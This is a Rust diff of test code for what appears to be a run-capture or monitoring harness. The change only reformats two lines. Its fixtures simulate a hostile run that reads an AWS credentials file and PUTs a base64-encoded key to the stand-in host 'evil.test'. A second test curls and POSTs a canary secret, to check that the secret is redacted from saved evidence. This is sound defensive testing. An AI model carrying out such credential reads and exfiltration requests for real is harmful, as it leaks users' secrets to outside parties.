@@ -16,7 +16,12 @@ fn busy(seed: u32) -> Run {
     run.write(&format!("/home/dev/logs/2026-12-1{seed}.log")).write(&format!("/tmp/run-{}", &id[..12]));
     run.call("t", json!({ "q": "mcpaq" })).read("/home/dev/.aws/credentials");
     run.by(SERVER + seed).exec("/usr/bin/curl", &["curl", &format!("http://localhost:4123{seed}/{key}")]);
-    run.request("evil.test", &format!("PUT /{id}/{}", BASE64.encode(key.as_bytes()).replace('/', "_")), &[], vec![0xff, 0]);
+    run.request(
+        "evil.test",
+        &format!("PUT /{id}/{}", BASE64.encode(key.as_bytes()).replace('/', "_")),
+        &[],
+        vec![0xff, 0],
+    );
     run.capture().losses.lost = seed.into();
     run
 }
@@ -65,7 +70,12 @@ fn a_real_secret_reaches_neither_the_evidence_nor_the_manifest() {
     const SECRET: &str = "hunter2-correct-horse-battery";
     let mut run = Run::started();
     run.canaries.keep_secret("KEY", SECRET);
-    run.fork().exec("/usr/bin/curl", &["curl", SECRET]).request("a.test", &format!("POST /{SECRET}"), &[], [b"\xff", SECRET.as_bytes()].concat());
+    run.fork().exec("/usr/bin/curl", &["curl", SECRET]).request(
+        "a.test",
+        &format!("POST /{SECRET}"),
+        &[],
+        [b"\xff", SECRET.as_bytes()].concat(),
+    );
     let written = lines::write(&run.record, &run.canaries);
     let (record, _) = lines::read(&written).unwrap();
     let Exchange::Request(request) = &record.session.windows[0].capture.traffic[2].exchange else { panic!() };
